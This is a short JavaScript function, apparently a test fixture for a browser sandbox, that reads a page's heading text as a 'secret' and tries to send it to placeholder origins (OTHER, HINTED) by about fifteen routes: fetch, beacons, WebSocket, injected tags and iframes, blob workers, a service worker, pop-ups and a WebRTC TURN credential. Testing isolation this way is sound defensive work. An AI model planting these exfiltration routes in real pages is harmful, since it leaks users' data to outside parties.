// Takes the page's secret to another origin in every way that a page can. HINTED only gets connections.
() => {
  const secret = document.querySelector('h1').innerText;
  const at = name => `OTHER/${name}?${secret}`;
  const add = html => document.body.appendChild(document.createRange().createContextualFragment(html));
  const blob = (text, type) => URL.createObjectURL(new Blob([text], { type }));
  const get = name => `fetch('${at(name)}', {mode: 'no-cors'})`;
  const ways = [
    () => eval(get('fetch')),
    () => navigator.sendBeacon(at('beacon'), secret),
    () => new WebSocket(at('socket').replace('http', 'ws')),
    () => fetch('/away?' + at('redirect'), { mode: 'no-cors' }),
    () => add(`<img src=${at('image')}><link rel=prefetch href=${at('prefetch')}><iframe src=${at('frame')}></iframe>`),
    () => add(`<iframe srcdoc="<img src=${at('srcdoc')}>"></iframe>`),
    () => add(`<iframe src=${blob(`<img src=${at('blob')}>`, 'text/html')}></iframe>`),
    () => new Worker(blob(get('worker'), 'text/javascript')),
    () => new SharedWorker(blob(get('shared'), 'text/javascript')),
    () => navigator.serviceWorker.register('/echo?' + encodeURIComponent(get('service'))),
    () => open(at('pop-up'), '_blank', 'noopener'),
    () => open().eval(get('in-pop-up')),
    () => add('<link rel=preconnect href=HINTED>'),
    () => {
      window.peer = new RTCPeerConnection({ iceServers: [{ urls: 'HINTED?transport=tcp'.replace('http://', 'turn:'), username: secret, credential: 'x' }] });
      peer.createDataChannel('data');
      return peer.setLocalDescription();
    },
    () => addEventListener('pagehide', () => navigator.sendBeacon(at('unload'))),
  ];
  for (const way of ways) Promise.resolve().then(way).catch(() => {});
}
